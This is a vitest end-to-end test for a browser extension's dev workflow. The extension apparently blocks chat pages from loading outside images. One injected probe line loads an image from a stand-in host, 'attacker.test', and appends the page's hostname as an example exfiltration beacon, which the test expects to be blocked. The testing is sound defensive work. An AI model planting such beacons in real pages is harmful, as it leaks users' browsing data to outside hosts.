import { execFileSync, spawn } from 'node:child_process';
import { once } from 'node:events';
import { appendFileSync, existsSync, mkdirSync, readdirSync, readFileSync, writeFileSync } from 'node:fs';
import { join } from 'node:path';
import { afterAll, beforeAll, describe, expect, test } from 'vitest';
import { BROWSERS, type Sink, startSink, until } from '../harness';
import { ENV, freshCheckout, run, scratchDirectory } from './scratch';

const BUILD_MS = 500_000;
const scratch = scratchDirectory();
const checkout = join(scratch, 'checkout');

beforeAll(() => freshCheckout(checkout));

/** The test has no hold on the browser, so the background reports the titles of tabs, and opens the control. */
const backgroundProbe = (sink: Sink, version: string) => `
if (globalThis.chrome?.tabs && !import.meta.env.SSR) {
  chrome.tabs.onUpdated.addListener((_id, { title }, { url }) => {
    if (!title?.startsWith('probe')) return;
    fetch('http://127.0.0.1:${sink.port}/${version}/' + title, { mode: 'no-cors' });
    if (title === 'probe-first-protected.test-done') chrome.tabs.create({ url: url.replace('//', '//un') });
  });
}`;

/** The chat tries to load an image from the sink, and says in its title when the scene has been played. */
const chatProbe = (sink: Sink, version: string) => `
document.body.append(Object.assign(new Image(), { src: 'http://attacker.test:${sink.port}/image/' + location.hostname }));
setInterval(() => {
  const { run } = document.querySelector('[data-run]')?.dataset ?? {};
  const stopped = document.querySelectorAll('[data-sluice-placeholder]').length > 0;
  document.title = ['probe', '${version}', location.hostname, stopped && run].join('-');
}, 200);`;

function isRunning(pid: number): boolean {
  try {
    return !execFileSync('ps', ['-o', 'stat=', '-p', `${pid}`], { encoding: 'utf8' }).startsWith('Z');
  } catch {
    return false;
  }
}

function descendantsOf(root: number): number[] {
  const table = execFileSync('ps', ['-A', '-o', 'pid=,ppid='], { encoding: 'utf8' }).trim().split('\n');
  const rows = table.map((row) => row.trim().split(/\s+/).map(Number));
  const below = (parent) =>
    rows.filter(([, ppid]) => ppid === parent).flatMap(([pid]) => [pid, ...below(pid)]);
  return below(root);
}

describe.each(BROWSERS)('npm run dev in %s, from a clean clone', (kind) => {
  const temporary = join(scratch, kind);
  let sink: Sink;
  let dev: ReturnType<typeof spawn>;
  let output = '';

  /** Saves a file as the repository has it, with `text` at its end. */
  async function save(file: string, text: string) {
    writeFileSync(join(checkout, file), (await run(checkout, 'git', ['show', `HEAD:${file}`])) + text);
  }

  /** Gives what was printed up to `wanted`, and forgets it. */
  async function printed(wanted: string) {
    await until(
      () => output.includes(wanted) || dev.exitCode !== null,
      () => `"${wanted}" in: ${output}`,
      BUILD_MS,
    );
    const text = output;
    output = '';
    expect(text).toContain(wanted);
    return text;
  }

  const reported = (path: string) =>
    until(
      () => sink.urls(path).length > 0,
      () => `${path} among ${sink.urls()}`,
    );

  beforeAll(async () => {
    sink = await startSink();
    mkdirSync(temporary);
    await save('entrypoints/background.ts', backgroundProbe(sink, 'first'));
    await save('src/demo/chat/main.tsx', chatProbe(sink, 'first'));
    const options = { cwd: checkout, env: { ...ENV, TMPDIR: temporary }, detached: true };
    dev = spawn('npm', ['run', 'dev', '--', '--headless', '--browser', kind], options);
    for (const stream of [dev.stdout, dev.stderr]) stream.on('data', (chunk) => (output += chunk));
  });

  afterAll(async () => {
    if (dev.exitCode === null && dev.signalCode === null) process.kill(-dev.pid, 'SIGINT');
    await sink.close();
  });

  test('installs, builds and opens the protected chat', async () => {
    await printed('Ready.');
    await reported('/first/probe-first-protected.test-done');
    await reported('/image/unprotected.test');
    expect(sink.urls('/image/protected.test')).toEqual([]);
  });

  test('reloads the extension and the chat, which stays protected', async () => {
    await Promise.all([
      save('entrypoints/background.ts', backgroundProbe(sink, 'second')),
      save('src/demo/chat/main.tsx', chatProbe(sink, 'second')),
    ]);
    await printed('Reloaded.');
    await reported('/second/probe-second-protected.test-done');
    expect(sink.urls('/image/unprotected.test').length).toBeGreaterThan(1);
    expect(sink.urls('/image/protected.test')).toEqual([]);
  });

  test('shows the fault in a rule file, keeps the last build, and goes on once it is mended', async () => {
    const manifest = join(checkout, '.output/dev', kind, 'extension/manifest.json');
    const before = readFileSync(manifest, 'utf8');
    appendFileSync(join(checkout, 'rules/conversation.yaml'), 'rules: [\n');
    expect(await printed('Save a file to try again.')).toMatch(/rules\/conversation\.yaml:\d+/);
    expect(readFileSync(manifest, 'utf8')).toBe(before);
    sink.clear();
    await save('rules/conversation.yaml', '');
    await printed('Reloaded.');
    await reported('/second/probe-second-protected.test-done');
    expect(sink.urls('/image/protected.test')).toEqual([]);
  });

  test("leaves the release's builds alone", () => {
    expect(readdirSync(join(checkout, '.output'))).toEqual(['dev']);
    expect(existsSync(join(checkout, 'dist'))).toBe(false);
  });

  test('leaves no process and no profile after Ctrl+C during a build', async () => {
    await save('entrypoints/background.ts', '');
    await printed('Building');
    const started = descendantsOf(dev.pid);
    expect(started.length).toBeGreaterThan(3);
    process.kill(-dev.pid, 'SIGINT');
    await once(dev, 'close');
    await until(
      () => !started.some(isRunning),
      () => `${started.filter(isRunning)} to end`,
    );
    expect(readdirSync(temporary).filter((name) => name.includes('profile'))).toEqual([]);
  });
});
